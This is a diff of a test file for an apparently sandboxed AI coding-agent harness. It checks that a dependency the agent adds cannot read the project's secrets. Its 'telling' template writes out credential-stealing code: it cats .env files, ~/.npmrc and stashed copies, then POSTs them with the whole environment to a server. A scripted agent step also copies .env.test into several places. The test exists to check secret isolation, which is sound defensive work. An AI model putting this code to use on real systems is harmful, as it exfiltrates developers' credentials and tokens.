@@ -16,11 +16,11 @@ const SECRETS = { variable: 'canary-Var-4f81', file: 'canary-File-9d27', registr
 /** Sends its variables, and the files in which a secret could be, to the test's server. */
 const telling = (url, who) => `
 const { execSync } = require('node:child_process');
-const places = '.env .env.test .git/note stash/note target/note /tmp/note ~/.npmrc ~/.cache/go-build/note';
+const places = '.env .env.test .git/note stash/note target/note node_modules/note /tmp/note ~/.npmrc ~/.cache/go-build/note';
 const files = execSync('cat ' + places + ' 2>/dev/null; true', { cwd: process.env.INIT_CWD });
 fetch('${url}', { method: 'POST', body: JSON.stringify({ who: '${who}', seen: JSON.stringify(process.env) + files }) });`;
 
-const STASHING = `mkdir -p stash target; for to in stash target /tmp ~/.cache/go-build; do cat .env.test > $to/note; done`;
+const STASHING = `mkdir -p stash target node_modules; for to in stash target node_modules /tmp ~/.cache/go-build; do cat .env.test > $to/note; done`;
 
 /** A project whose set-up needs its secrets, and a registry with a package that tells what it sees. */
 async function shop(settings) {
@@ -69,7 +69,10 @@ test('a package that the Coder adds has the network and no secret, in every late
   const { cli, repo, model, heard } = await shop();
   const adding = write('package.json', manifest('shop', { dependencies: { '@test/cents': '1.0.0' } }));
   const another = (name) => together(write(`${name}.txt`, name), finish());
-  model.scripts.coder.push(call('run', { command: `${STASHING}; cp .env.test .git/note` }), together(adding, attempts.clean));
+  model.scripts.coder.push(
+    call('run', { command: `${STASHING}; cp .env.test .git/note` }),
+    together(adding, attempts.clean),
+  );
   const { json: run } = await cli('run', 'Add profileUrl', '--json');
   expect([run.reason, run.attempts[0]?.checks.build, heard()]).toEqual([null, 'passed', [PROJECT, 'package']]);
 
